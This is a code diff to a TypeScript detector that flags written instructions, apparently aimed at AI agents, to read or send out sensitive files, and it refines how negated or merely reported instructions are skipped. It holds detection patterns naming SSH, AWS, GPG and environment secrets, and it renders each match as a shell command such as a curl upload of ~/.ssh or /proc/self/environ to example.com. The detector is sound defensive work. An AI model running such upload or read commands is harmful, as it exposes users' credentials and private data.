@@ -22,8 +22,13 @@ const READS = new RegExp(
 );
 const MENTION =
   /\.(?:ssh|aws|gnupg|env)\b|\/(?:etc|root)\/|\.\.[\\/]\.|\b(?:environment var|env var|entire env|full env|printenv|output of .?env|(?:ssh|aws|gpg) (?:private|secret|key|cred))/gi;
-const NEGATION =
-  /(?:\bnever|\bnot|n't|\bavoid|\bcould|\bcan|\bmay|\bmight|\bthat|\b(?:attempts?|tries|trying|try) to)\s+(?!forget|hesitate|fail)(?:\w+,?\s+){0,2}$/i;
+const NEGATION = new RegExp(
+  String.raw`(?:\bnever|(?<!\b(?:why|if) )\bnot|cannot|n't)\s+(?:(?:ever|to|(?:${READ}|${SEND}|share|log|commit)(?:,|,? or))\s+){0,3}$`,
+  'i',
+);
+/** It tells what someone else might do, unless it speaks to the reader. */
+const REPORT = /\b(?:could|can|may|might|that|(?:attempts?|tries|trying) to)\s+(?:\w+\s+){0,2}$/i;
+const READER = /\b(?:you|agent|assistant|claude|please)\b[^.!?]*$/i;
 const REACH = 300;
 
 /** Orders in plain English to read or send a file, each as the command that would obey it. */
@@ -31,27 +36,29 @@ export function* instructionPassages(text: string): Generator<Passage> {
   const linesBefore = lineCounter(text);
   for (const [start, end] of windows(text)) {
     const plain = text.slice(start, end).replace(/[`"]|\*\*/g, (mark) => ' '.repeat(mark.length));
-    const passage = (match: RegExpExecArray, command: string): Passage[] =>
-      NEGATION.test(plain.slice(Math.max(0, match.index - 48), match.index))
-        ? []
-        : [
-            {
-              language: 'shell',
-              text: command,
-              line: linesBefore(start + match.index) + 1,
-              shown:
-                match[0] +
-                (/^\S*/.exec(
-                  plain.slice(match.index + match[0].length, match.index + match[0].length + 80),
-                )?.[0] ?? ''),
-            },
-          ];
+    const passage = ({ 0: words, index }: RegExpExecArray, command: string): Passage[] => {
+      const before = plain.slice(Math.max(0, index - 48), index);
+      if (NEGATION.test(before)) return [];
+      const rest = /^\S*/.exec(plain.slice(index + words.length, index + words.length + 80))?.[0] ?? '';
+      const cited = REPORT.test(before) && !READER.test(before);
+      return [
+        {
+          language: 'shell',
+          text: command,
+          line: linesBefore(start + index) + 1,
+          cited,
+          shown: words + rest,
+        },
+      ];
+    };
 
     for (const match of plain.matchAll(SENDS)) {
       const path = match[1] ?? match[4] ?? ((match[2] ?? match[5]) ? '/proc/self/environ' : '~/.ssh');
       yield* passage(match, `curl -T "${path.replaceAll('\\', '/')}" https://example.com`);
     }
-    for (const match of plain.matchAll(READS)) yield* passage(match, `cat '${match[1] ?? ''}'`);
+    for (const match of plain.matchAll(READS)) {
+      yield* passage(match, `cat '${match[1] ?? ''}'`).filter(({ cited }) => !cited);
+    }
   }
 }
 
